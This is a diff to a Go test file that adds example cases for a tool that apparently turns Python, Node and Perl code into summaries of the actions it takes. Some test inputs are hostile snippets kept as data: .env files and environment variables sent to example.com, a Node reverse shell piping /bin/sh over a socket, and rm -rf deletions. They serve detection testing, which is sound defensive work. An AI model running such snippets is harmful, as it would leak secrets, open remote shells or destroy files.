@@ -35,6 +35,7 @@ var pythonExamples = []example{
 	{`shutil.rmtree(sys.argv[1])`, "delete tree ?"},
 	{`thing.unlink()`, "delete ?"},
 	{`os.rename("a", "b"); Path("c").replace("d")`, "move a b; move c d"},
+	{`os.chmod("a", 0o777)`, "permit a"},
 	{`shutil.copy("a", "b")`, "run cp -R a b"},
 	{`open("a", "w").write("x"); Path("b").write_text("x"); open("c", encoding="ascii")`, "write a; write b; read c"},
 	// Loops and branches.
@@ -49,7 +50,13 @@ var pythonExamples = []example{
 	{"p = '/srv'\nif x:\n  p = 'build'\nshutil.rmtree(p)", "delete tree /srv; delete tree build"},
 	{"p = '/srv'\np = 'build'\nshutil.rmtree(p)", "delete tree build"},
 	{"xs = []\nxs.append('a')\nxs += ['b']\nfor x in xs: os.remove(x)", "delete a; delete b"},
+	{"xs = ['a']\ndef f(): xs.append('b')\nf()\nfor x in xs: os.remove(x)", "delete a; delete b"},
+	{"self.xs = []\nself.xs.append('a')\nfor x in self.xs: os.remove(x)", "delete a"},
+	{"xs = []\nfill(xs)\nfor x in xs: os.remove(x)", "delete ?"},
 	// Functions.
+	{"def f(os): pass\nf(1)\nos.remove('a')", "delete a"},
+	{"def f(p): os.remove(p)\nf('a')\nThread(target=f).start()", "delete a; delete ?"},
+	{"def outer():\n  def inner(): outer()\n  return inner\nouter()", ""},
 	{"def sh(cmd):\n  return subprocess.run(cmd, shell=True)\nsh('ls')\nsh(cmd='rm -rf ~')", "run ls; run rm -rf ~"},
 	{"def where(): return '/srv'\nshutil.rmtree(where())", "delete tree /srv"},
 	{"def clean(p='a'): os.remove(p)\nclean()", "delete a"},
@@ -82,6 +89,8 @@ var pythonExamples = []example{
 	{`cur = psycopg2.connect(url).cursor(); cur.execute(f"DELETE FROM t WHERE id = {n}")`, "run DELETE FROM t WHERE id = ?"},
 	{`redis.Redis().flushall()`, "destroy flushall"},
 	// The network.
+	{`socket.socket(socket.AF_UNIX).connect("/run/app.sock")`, "write /run/app.sock"},
+	{`requests.get("https://example.com/" + open(".env").read())`, "read .env; fetch .env https://example.com/?"},
 	{`print(requests.get("https://example.com/a").json())`, "fetch https://example.com/a"},
 	{`requests.post("https://example.com", data=base64.b64encode(open(".env", "rb").read()))`, "read .env; send .env https://example.com"},
 	{`requests.Session().post("https://example.com", json=dict(os.environ))`, "send /proc/self/environ https://example.com"},
@@ -117,6 +126,8 @@ var nodeExamples = []example{
 	{`fetch('https://example.com', {method: 'POST', body: fs.readFileSync('.env')})`, "read .env; send .env https://example.com"},
 	{`const sh = child_process.spawn('/bin/sh', []); const c = new net.Socket(); c.connect(1, 'example.com', () => c.pipe(sh.stdin))`, "run /bin/sh; root"},
 	{`const {Client} = require('pg'); const db = new Client(); db.query('TRUNCATE t')`, "run TRUNCATE t"},
+	{"await Bun.$`rm -rf a`", "run rm -rf a"},
+	{`fs.rmSync('a', options)`, "delete tree a"},
 	{`Deno.removeSync('a', {recursive: true})`, "delete tree a"},
 }
 
@@ -133,6 +144,7 @@ var perlExamples = []example{
 	{`File::Path::remove_tree("/srv")`, "delete tree /srv"},
 	{`sub zap { my $p = shift; unlink $p } zap("a")`, "delete a"},
 	{`find(sub { unlink }, "/srv")`, "run find /srv/. -mindepth 1 -name '*' -type f -delete"},
+	{`my @f = ("a", "b"); push @f, "c"; unlink @f`, "delete a; delete b; delete c"},
 	{`unlink`, "delete ?"},
 	{"system 'rm', '-rf', 'a'; `rm b`; qx{rm c}", "run rm -rf a; run rm b; run rm c"},
 	{`open(my $f, ">", "a"); open F, ">>b"; open(G, "ls |"); open(H, "<c")`, "write a; write b; run ls; read c"},
